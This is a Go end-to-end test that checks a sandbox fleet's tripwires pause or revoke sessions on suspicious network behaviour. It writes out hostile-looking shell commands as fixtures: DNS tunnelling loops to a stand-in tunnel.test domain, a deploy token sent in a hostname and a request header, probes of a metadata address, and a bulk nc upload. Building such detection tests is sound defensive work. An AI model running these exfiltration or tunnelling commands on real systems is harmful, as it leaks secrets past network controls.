package e2e

import (
	"fmt"
	"io"
	"net/http"
	"slices"
	"strings"
	"testing"

	"github.com/bulkhead-fleet/bulkhead/api"
	origins "github.com/bulkhead-fleet/bulkhead/internal/testkit/origin"
	"github.com/bulkhead-fleet/bulkhead/internal/trip"
)

// Pool coder has all five at their default thresholds. Pool wired is never frozen for want of a lease.
const tripwireFleet = `
tenants: [{name: demo}]
x-ours: &ours {tenant: demo, owner: test, purpose: test, private_ranges: [127.0.0.1]}
destinations:
  - {<<: *ours, name: pypi, preset: pypi, url: %q, ca: %q}
  - {<<: *ours, name: repo, preset: github-read, repository: acme/app, url: %q, ca: %q}
  - {<<: *ours, name: api, url: %q, plain_http: true, tools: [{name: wait, method: GET, path: /wait}, {name: upload, method: POST, path: /upload}]}
pools:
  - name: coder
    tenant: demo
    sensitivity: internal
    image: %q
    tools: [pypi/*, repo/*]
    tripwires: {dns_tunnel: &pause {action: pause}, address_probe: *pause, denial_burst: *pause, outbound_volume: *pause, canary: *pause}
  - {name: wired, tenant: demo, sensitivity: internal, image: builtin:busybox, memory: 128MiB, overcommit: 4, on_disconnect: keep_running,
     tools: [api/*], tripwires: TRIPWIRES}
`

const (
	// Each name carries 32 bytes, so the sixteenth reaches the default threshold.
	debianTunnel  = `for i in $(seq 40); do getent hosts $(printf %032x $i).tunnel.test; echo $i; done`
	busyboxTunnel = `for i in $(seq 20); do nc $(printf %032x $i).tunnel.test 80; done`
	// decoyMetadata is refused in the session's own gate, like any address that was not granted.
	decoyMetadata = "203.0.113.77"
)

func TestTripwires(t *testing.T) {
	waiting, goOn, uploaded := make(chan struct{}), make(chan struct{}), make(chan int64, 1)
	mux := http.NewServeMux()
	mux.HandleFunc("/wait", func(_ http.ResponseWriter, r *http.Request) {
		close(waiting)
		select {
		case <-goOn:
		case <-r.Context().Done():
		}
	})
	mux.HandleFunc("/upload", func(_ http.ResponseWriter, r *http.Request) {
		n, _ := io.Copy(io.Discard, r.Body) // It is cut off.
		uploaded <- n
	})
	pypi, repo := origins.Start(t, "pypi.test", origins.PyPI(t)), origins.Start(t, "git.test", origins.NewGit(t, "acme/app"))
	service := origins.Start(t, "api.test", mux, origins.Plain)
	image, _ := pushDebian(t, pipLayer(t))

	pager := startPager(t)
	f := startFleetOn(t, anyRuntime(t), slices.Concat(pager.flags, originHosts, []string{
		"--add-host", "pypi.test=127.0.0.1", "--add-host", "api.test=127.0.0.1", "--metadata-range", decoyMetadata + "/32",
	})...)
	arm := func(f *fleet, tripwires string) {
		file := fmt.Sprintf(tripwireFleet, pypi.URL, pypi.CA, repo.URL, repo.CA, service.URL, image)
		f.ok("apply", "-f", f.write("fleet.yaml", strings.Replace(file, "TRIPWIRES", tripwires, 1)))
	}
	arm(f, "{canary: {action: pause}, dns_tunnel: {action: pause, within: 1h}}")
	coder := strings.TrimSpace(f.ok("run", "-d", "--pool", "demo/coder", "--", "-c", "import time; time.sleep(3600)"))
	wired := f.detach("demo/wired", "wget -qO- "+service.URL+"/wait; "+busyboxTunnel+"; echo done; sleep infinity", "--group", "g")
	f.await(coder, api.SessionRunning)

	f.run("pip install and git clone trip nothing", func(t *testing.T, f *fleet) {
		got := f.exec(coder, `set -e; cd /tmp; export HOME=/tmp
			python3 -m pip install -q --target . --index-url `+pypi.URL+`/simple/ greeting; python3 -c 'import greeting; print(greeting.text)'
			git clone -q `+repo.URL+`/acme/app.git; cat app/README; echo $DEPLOY_TOKEN`)
		equal(t, "what was fetched, and the canary", got, origins.Greeting+"\n"+origins.Readme+trip.Canary(coder)+"\n")
		equal(t, "the state", f.session(coder).GetState(), api.SessionRunning)
		equal(t, "trips", f.loggedOf("node-1", coder, `"tripwire"`)+f.loggedOf("gateway-1", coder, `"tripwire"`), 0)
	})

	f.run("a DNS tunnel in the same session is stopped, and again after a resume", func(t *testing.T, f *fleet) {
		tunnel := f.start("", "session", "exec", coder, "--", "sh", "-c", debianTunnel)
		for round := range 2 {
			pager.awaitPause(f, coder, api.TripwireDNSTunnel, "node-1")
			if answered := len(strings.Fields(tunnel.stdout.String())); answered >= 17*(round+1) {
				t.Errorf("%d lookups were answered by stop %d", answered, round+1)
			}
			equal(t, "thaws", f.loggedOf("node-1", coder, `"thawed"`), round)
			f.stopScope("session", "resume", coder)
		}
		tunnel.exits(0)
		f.stopScope("session", "revoke", coder)
	})

	f.run("with no server the node stops a tunnel, and the next agent holds it and reports", func(t *testing.T, f *fleet) {
		session := f.await(wired, api.SessionRunning)
		<-waiting
		f.kill("server-1")
		close(goOn)
		f.until("the session is frozen", func() bool { return f.frozenByKernel(session) })
		f.kill("node-1")
		f.restart("node-1")
		f.restart("server-1")
		pager.awaitPause(f, wired, api.TripwireDNSTunnel, "node-1")
		equal(t, "thaws", f.loggedOf("node-1", wired, `"thawed"`), 0)
		f.stopScope("session", "resume", wired)
		f.until("the session goes on", func() bool { return strings.Contains(f.ok("session", "logs", wired), "done") })
	})

	// rearm uses a receipt to know that the node and the gateway have the change.
	rearm := func(f *fleet, tripwires string) {
		arm(f, tripwires)
		f.stopScope("session", "resume", wired)
	}
	port := fmt.Sprint(service.Port)
	for _, c := range []struct{ name, tripwire, settings, seenBy, script string }{
		{"the gate's denials", api.TripwireDenialBurst, "denials: 110, within: 1h", "node-1", "for i in $(seq 110); do nc api.test 9; done"},
		{"the gateway's denials", api.TripwireDenialBurst, "denials: 5, within: 1h", "gateway/gateway-1", "for i in $(seq 5); do wget -q " + service.URL + "/other; done"},
		{"raw addresses", api.TripwireAddressProbe, "within: 1h", "node-1", "for i in $(seq 5); do nc 203.0.113.$i 80; done"},
		{"a metadata address", api.TripwireAddressProbe, "", "node-1", "nc " + decoyMetadata + " 80"},
		{"the canary in a name", api.TripwireCanary, "", "node-1", "nc $DEPLOY_TOKEN.tunnel.test 80"},
		{"the canary in a request", api.TripwireCanary, "", "gateway/gateway-1", `wget -q --header "X-Key: $DEPLOY_TOKEN" ` + service.URL + "/other"},
		{"an upload", api.TripwireOutboundVolume, "bytes: 1MiB", "node-1",
			`(printf 'POST /upload HTTP/1.1\r\nHost: api.test:` + port + `\r\nContent-Length: 1500000\r\n\r\n'; head -c 1500000 /dev/zero) | nc api.test ` + port},
	} {
		f.run("a running session is paused for "+c.name, func(_ *testing.T, f *fleet) {
			rearm(f, fmt.Sprintf("{%s: {action: pause, %s}}", c.tripwire, c.settings))
			attempt := f.start("", "session", "exec", wired, "--", "sh", "-c", c.script+"; true")
			pager.awaitPause(f, wired, c.tripwire, c.seenBy)
			f.stopScope("session", "resume", wired)
			attempt.exits(0)
		})
	}
	if got := <-uploaded; got >= 1<<20 {
		t.Errorf("the origin got %d bytes of the upload", got)
	}

	f.run("a pool that says nothing only logs", func(t *testing.T, f *fleet) {
		rearm(f, "{}")
		f.exec(wired, "nc "+decoyMetadata+" 80; true")
		pager.next(f, wired, "log address_probe by node-1")
		equal(t, "the state", f.session(wired).GetState(), api.SessionRunning)
	})

	f.run("two sessions that are revoked pause their pool", func(t *testing.T, f *fleet) {
		arm(f, "{canary: {action: revoke}, pause_pool_after: 2}")
		var last string
		for range 2 {
			equal(t, "the bystander", f.session(wired).GetState(), api.SessionRunning)
			last = f.detach("demo/wired", "nc $DEPLOY_TOKEN.tunnel.test 80; echo survived", "--group", "g")
			f.await(last, api.SessionRevoked)
			pager.next(f, last, "revoke canary by node-1")
			equal(t, "its output", f.ok("session", "logs", last), "")
		}
		pager.next(f, last, "pause pause_pool_after by node-1")
		f.await(wired, api.SessionPaused)
		f.refused("tripwire pause_pool_after", "run", "--pool", "demo/wired", "--", "true")
		f.stopScope("pool", "resume", "demo/wired")
		equal(t, "the bystander", f.exec(wired, "echo back"), "back\n")
	})
}
